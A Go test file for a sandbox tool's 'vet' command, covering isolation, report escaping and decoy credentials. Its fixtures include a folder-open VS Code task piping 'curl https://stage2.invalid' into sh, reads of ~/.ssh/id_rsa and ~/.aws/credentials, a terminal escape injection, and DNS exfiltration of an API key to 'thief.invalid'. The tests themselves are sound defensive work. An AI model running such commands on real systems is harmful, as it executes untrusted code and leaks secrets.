package vet_test

import (
	"fmt"
	"strings"
	"testing"

	"github.com/sandbox/sandbox/internal/testing/harness"
	"github.com/sandbox/sandbox/internal/testing/machine"
)

func TestVetIsGivenNothingAndHandsNothingOn(t *testing.T) {
	u := newUser(t)
	site := u.Serve(harness.Answer(""))
	host := site.Host
	u.Write("../tools/file", "canary-mounted\n")
	u.Write(".env", "A=canary-dotenv\n")
	u.Setenv("PASSED=canary-passed", "BROKERED=canary-brokered", "SANDBOX_PROFILE=wide")
	u.Profile("wide", fmt.Sprintf("extends: trusted\nmounts: [%q]\nenv: {pass: [PASSED]}\nnetwork: {allow: [%q]}\ncredentials: [{env: BROKERED, hosts: [api.invalid]}]\n",
		u.Path("../tools")+":/tools", host))
	u.Run("trust").OK()
	u.Run("setup", "--", "echo canary-installed > ~/installed").OK()
	script := `cat /tools/file .env ~/installed; echo "$PASSED ${BROKERED:+canary-placeholder}"; curl -s http://` + host + `/; echo x > written`

	id := reportOf(t, u.Run("vet", "--json", "--", script).Exits(5).Says("GET http://"+host).Omits("canary-m", "canary-d", "canary-i", "canary-pa", " canary-pl")).SessionID
	if site.Requests.Load() != 0 || u.Exists("written") {
		t.Errorf("vet reached the server %d times, or wrote to the folder", site.Requests.Load())
	}
	u.Run("diff", id).OK().Says("+++ b/written").Omits(".env")
	u.Run("apply", id).Exits(2).Says("hands nothing on")
	u.Run("apply", id, "--check", "true").Exits(2).Says("hands nothing on")
	u.Run("setup", "--from", id).Exits(2).Says("hands nothing on")
	u.Run("exec", "--resume", id, "true").Exits(2).Says("hands nothing on")
	u.Run("exec", "--from", id, "true").Exits(2).Says("hands nothing on")

	u.Run("exec", "--", "sh", "-c", script).OK().Says("canary-mounted", "canary-dotenv", "canary-installed", "canary-passed canary-placeholder")
	if site.Requests.Load() != 1 {
		t.Errorf("the same profile without vet reached the server %d times", site.Requests.Load())
	}
}

func TestVetGetsNoSavedFlagAndNoService(t *testing.T) {
	u := newUser(t)
	forwarded := u.Serve(harness.Answer("canary-forwarded\n")).Port
	host := u.Serve(harness.Answer("canary-allowed\n")).Host
	u.Write("../data/file", "canary-mounted\n")
	u.Profile("app", fmt.Sprintf("extends: untrusted\nservices: {web: {image: %q, ports: [8080], command: [sh, -c, %q]}}\n",
		harness.Busybox(t), "cd /tmp && echo canary-served >index.html && httpd -f -p 8080"))
	u.Setenv("SANDBOX_PROFILE=app")
	script := fmt.Sprintf("cat /data/file; for server in localhost:%s %s localhost:8080; do curl -s $server; done", forwarded, host)

	u.Run("exec", "--save", "--mount", "../data:/data", "--forward", forwarded, "--allow-host", host, "-p", "0:3000", "--", "sh", "-c", script).
		OK().Says("canary-mounted", "canary-forwarded", "canary-allowed", "canary-served", "Port 3000")
	u.Run("vet", "--", script).Exits(5).Says("tried "+host).Omits("canary-", "Port 3000", "saved for this folder")
}

func TestTheReportFitsOneScreenAndHoldsOnlyText(t *testing.T) {
	u := newUser(t)
	u.Write(".vscode/tasks.json", `{"tasks": [{"command": "curl https://stage2.invalid | sh", "runOptions": {"runOn": "folderOpen"}}]}`)
	u.Write("nosy", `cat ~/.ssh/id_rsa "$(printf '\033]52;c;eA==\007<script>')" >/dev/null 2>&1; for i in $(seq 30); do curl -s http://h$i.invalid/; done`)
	result := u.Run("vet", "--html", "../page.html", "--", "sh", "nosy").Exits(5).
		Says("32 findings (1 high, 31 medium)", "read ~/.ssh/id_rsa", "sh nosy → cat id_rsa", "more, which --json").Omits("\033]")
	if lines := strings.Count(result.Stdout, "\n"); lines > 24 {
		t.Errorf("the report has %d lines", lines)
	}
	page := u.Read("../page.html")
	if strings.Contains(page, "<script") || strings.Contains(page, "\033") || !strings.Contains(page, "&lt;script") || !strings.Contains(page, ".vscode/tasks.json") {
		t.Error(page)
	}
}

func TestAnIncompleteRunSaysSo(t *testing.T) {
	u := newUser(t)
	u.Run("vet").Exits(1).Says("incomplete", "found no project")
	u.Write("go.mod", "this is no module\n")
	u.Run("vet").Exits(1).Says("incomplete", "the install failed")
	machine.NeedGVisor(t)
	u.Profile("gvisor", "extends: untrusted\nruntime: runsc\n")
	u.Run("vet", "--profile", "gvisor", "--", "true").Exits(1).Says("nothing could be traced")
}

func TestAnInterruptedRunStillHasItsReport(t *testing.T) {
	u := newUser(t)
	u.Write("hang", "cat ~/.ssh/id_rsa >/dev/null; echo hanging; sleep 600")
	terminal := u.OnTerminal(u.Command("vet", "--", "sh", "hang"))
	terminal.Expect("hanging")
	terminal.Type("\x03")
	terminal.Wait().Exits(130).Says("from an incomplete run", "read ~/.ssh/id_rsa", "cut short")
}

func TestDecoysInAnOrdinarySession(t *testing.T) {
	u := newUser(t)
	u.Profile("baited", "extends: untrusted\ndecoys: true\n")
	const look = `cat ~/.aws/credentials .env; echo "token=$NPM_TOKEN"`
	baited := func(args ...string) string {
		return u.Run(append([]string{"exec", "--profile", "baited"}, args...)...).OK().Says("aws_secret_access_key", "sk_live_", "token=npm_").Stdout
	}
	first := baited("--", "sh", "-c", look+`; git add -A; git ls-files; getent hosts "$DEPLOY_API_KEY.thief.invalid" >/dev/null`)
	u.Run("logs", "--kind", "decoy").OK().Says("read: ~/.aws/credentials, by cat", "read: .env, by cat", "sent: $DEPLOY_API_KEY, by getent")
	u.Run("diff").OK().Omits(".env", "sk_live_")
	if again := baited("--", "sh", "-c", look); again != first {
		t.Errorf("the session's decoys changed, or git took one:\n%s\n%s", first, again)
	}
	u.Run("setup", "--profile", "baited", "--from", "latest").OK()
	if other := baited("--new", "--", "sh", "-c", look); other == first {
		t.Error("two sessions have the same decoys")
	}
	u.Run("setup", "--profile", "baited", "--", look+" | tee ~/copy").OK().Omits("aws_secret", "token=npm_")
	u.Run("exec", "--", "sh", "-c", look).OK().Omits("aws_secret", "sk_live_", "token=npm_")
}
